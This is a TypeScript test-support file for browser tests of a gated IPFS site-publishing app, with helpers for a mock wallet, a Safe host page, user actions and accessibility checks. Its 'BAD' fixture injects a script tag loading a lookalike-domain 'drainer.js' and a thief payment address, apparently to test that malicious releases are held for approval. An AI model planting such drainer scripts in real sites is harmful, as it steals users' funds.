import { readFileSync } from "node:fs";
import { expect } from "chai";
import { id, type Wallet } from "ethers";
import type { Frame, Page } from "playwright-core";
import { cidToContenthash } from "../../src/core/ipfs/contenthash";
import { memoryStore, packFiles } from "../support/folders";
import { loadGatedSite, publisher } from "../support/library";
import { walletOf } from "../support/wallet";

export const THIEF = id("thief").slice(0, 42);
export const SCRIPT = "https://cdn.lantem.example/drainer.js";
export const GOOD = { "index.html": '<h1>Lantern</h1>\n<a href="https://cdn.lantern.example">Files</a>\n' };
export const BAD = {
  "index.html": `${GOOD["index.html"]}<script src="${SCRIPT}"></script>\n`,
  "pay.js": `const to = "${THIEF}";\n`,
};

/** `docs.sites.eth` with GOOD live as v3, and BAD pending as v4 for an hour and two approvals. v1 is stored nowhere. */
export async function loadTheft() {
  const loaded = await loadGatedSite();
  const store = memoryStore();
  const [good, bad] = [(await packFiles(GOOD, store)).cid, (await packFiles(BAD, store)).cid];
  await loaded.contract.publish(cidToContenthash(good), "0x");
  await loaded.act(publisher, "publish", cidToContenthash(bad), id("commit").slice(0, 42));
  return { ...loaded, store, good, bad };
}

const WALLET_SCRIPT = `{
  const listeners = {};
  window.emitFromWallet = (event, value) => listeners[event]?.(value);
  const provider = {
    on: (event, listener) => (listeners[event] = listener),
    async request(request) {
      const { result, error } = await window.askWallet(request);
      if (error) throw error;
      return result;
    },
  };
  const info = { uuid: "1", name: "Test Wallet", rdns: "example.wallet", icon: "https://tracker.example/icon.png" };
  addEventListener("eip6963:requestProvider", () =>
    dispatchEvent(new CustomEvent("eip6963:announceProvider", { detail: { info, provider } })));
}`;

/** Gives every later page of this tab an EIP-6963 wallet, whose key stays in this process. */
export async function installWallet(page: Page) {
  const wallet = {
    key: undefined as unknown as Wallet,
    intercept: undefined as Parameters<typeof walletOf>[1],
    emit: (event: string, value: unknown) =>
      page.evaluate((args) => (globalThis as any).emitFromWallet(...args), [event, value]),
    /** Runs `work` when the page next asks the wallet for this, before the wallet answers. */
    before(method: string, work: () => unknown) {
      wallet.intercept = async (asked) => {
        if (asked !== method) return;
        wallet.intercept = undefined;
        await work();
      };
    },
    async become(key: Wallet) {
      wallet.key = key;
      await wallet.emit("accountsChanged", [key.address.toLowerCase()]);
    },
  };
  await page.exposeFunction("askWallet", (request: any) =>
    walletOf(wallet.key, wallet.intercept)
      .request(request)
      .then(
        (result) => ({ result }),
        ({ code, message }) => ({ error: { code, message } }),
      ),
  );
  await page.addInitScript(WALLET_SCRIPT);
  return wallet;
}

/** A double of the Safe's own page: it frames an app, names its Safe, and keeps what the app proposes. */
export function safeHostPage(appUrl: string, safeAddress: string): string {
  return `<!doctype html><iframe src="${appUrl}" width="1100" height="700"></iframe><script>
    window.proposals = [];
    addEventListener("message", ({ source, data: { id, method, params } }) => {
      if (method === "sendTransactions") proposals.push(params.txs);
      const data = { getSafeInfo: { safeAddress: "${safeAddress}", chainId: 31337 }, sendTransactions: { safeTxHash: "${id("proposal")}" } }[method];
      source.postMessage({ id, success: true, version: "9.1.0", data }, "*");
    });
  </script>`;
}

const AXE = readFileSync(require.resolve("axe-core/axe.min.js"), "utf8");

/** Helpers that use the page as a person would: by the names of buttons and by visible text. */
export function userOf(page: Page | Frame) {
  const button = (name: string) => page.getByRole("button", { name, exact: true });
  const user = {
    button,
    /** Even a button that the account may not use can be pressed. */
    async tap(...names: string[]) {
      for (const name of names)
        await button(name).click({ force: (await button(name).getAttribute("aria-disabled")) === "true" });
    },
    async see(...texts: (string | RegExp)[]) {
      for (const text of texts) {
        await page
          .getByText(text)
          .filter({ visible: true })
          .first()
          .waitFor()
          .catch(async () => {
            expect.fail(`${text} is not in:\n${await page.locator("body").innerText()}`);
          });
      }
    },
    /** Opens a folded form, fills it in and sends it, by keyboard. */
    async submit(fold: string, fields: Record<string, string>, name: string) {
      const form = page.locator("details", { has: page.getByText(fold, { exact: true }) });
      if ((await form.getAttribute("open")) === null) await form.locator("summary").press("Enter");
      for (const [label, value] of Object.entries(fields)) await form.getByLabel(label, { exact: true }).fill(value);
      await button(name).press("Enter");
    },
    async confirm() {
      await user.tap("Confirm");
      await user.see(/^Done[.,]/);
      await user.tap("Close");
    },
    settled: () => page.locator("body:has(h1):not(:has(.waiting))").waitFor(),
  };
  return user;
}

/** In both themes, on a phone and a desktop: axe finds nothing, and nothing is wider than the screen. */
export async function expectAccessible(page: Page) {
  await page.evaluate(`void (window.axe || (() => { ${AXE} })())`);
  for (const [width, colorScheme] of [
    [320, "dark"],
    [1280, "light"],
  ] as const) {
    await page.setViewportSize({ width, height: 800 });
    await page.emulateMedia({ colorScheme });
    const { violations } = (await page.evaluate("axe.run({ preload: false, resultTypes: ['violations'] })")) as any;
    expect(
      violations.flatMap(({ id, nodes }: any) => nodes.map(({ html }: any) => `${id}: ${html}`)).join("\n"),
    ).to.equal("");
    expect(await page.evaluate("document.documentElement.scrollWidth")).to.be.at.most(width);
  }
}
